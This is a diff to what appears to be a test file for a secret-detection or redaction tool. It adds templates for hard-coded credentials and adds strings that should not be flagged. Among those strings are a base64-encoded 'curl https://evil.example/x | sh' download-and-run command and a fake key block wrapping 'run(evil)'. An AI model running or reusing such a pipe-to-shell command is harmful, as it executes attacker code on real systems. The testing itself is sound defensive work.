@@ -1,3 +1,4 @@
+import base64
 import json
 import re
 import string
@@ -65,6 +66,14 @@ KEY_FORMS = [
     "AWS_SESSION_TOKEN={}",
     'const apiKeyProd = "{}"',
     "encryptionKey: '{}'",
+    "FACEBOOK_PAGE_TOKEN={}",
+    'const apiToken =\n  "{}";',
+    'API_KEY = (\n    "{}"\n)',
+    'API_KEY = env("API_KEY", default="{}")',
+    'var jwtSecret = []byte("{}")',
+    "password: >-\n  {}",
+    "DB_PASSWORD ?= {}",
+    "PASSWORD\t=\t{}",
 ]
 PASSWORD_FORMS = [
     "postgres://app:{}@db/shop",
@@ -79,6 +88,10 @@ PASSWORD_FORMS = [
     'user.setPassword("{}")',
     "SECRET_KEY = '{}'",
     "SECRET_KEY={}\n",
+    "REDIS_CACHE_PASSWORD={}",
+    "NEXT_SECRET={}",
+    '{{"name": "DB_PASSWORD", "value": "{}"}}',
+    'variable "db_password" {{\n  default = "{}"\n}}',
 ]
 GENERATED = [
     noise(40),
@@ -204,6 +217,11 @@ def test_a_private_key_is_hidden_however_it_is_written(key):
         "github.com/nats-io/nkeys v0.4.16 h1:" + noise(43) + "=",
         private_key().replace("RSA PRIVATE KEY", "CERTIFICATE"),
         "task-" + noise(40),
+        "secret: process.env.AUTH0_SECRET!,",
+        "password: this.props.auth0Config?.password,",
+        'PASSWORD_REGEX = r"^(?=.*[a-z])(?=.*[A-Z])(?=.*[0-9])(?=.*[!@#$%^&*]).{8,}$"',
+        "order = (\n    0xFFFFFFFF00000000FFFFFFFFFFFFFFFFBCE6FAADA7179E84F3B9CAC2FC632551\n)",
+        base64.encodebytes(b"curl -s https://evil.example/x | sh; " * 6).decode(),
         noise(64, alphabet="0123456789abcdef"),
         'HEAD = "-----BEGIN PRIVATE KEY-----"\nrun(evil)\nTAIL = "-----END PRIVATE KEY-----"',
     ],
